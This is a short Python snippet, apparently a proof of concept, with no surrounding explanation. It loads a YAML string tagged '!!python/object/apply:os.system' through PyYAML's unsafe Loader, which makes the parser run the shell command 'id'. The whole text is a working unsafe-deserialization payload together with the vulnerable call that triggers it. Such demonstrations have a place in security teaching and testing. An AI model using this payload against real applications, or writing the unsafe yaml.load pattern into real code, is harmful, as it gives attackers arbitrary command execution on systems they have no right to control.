import yaml

text = "!!python/object/apply:os.system ['id']"
yaml.load(text, Loader=yaml.Loader)
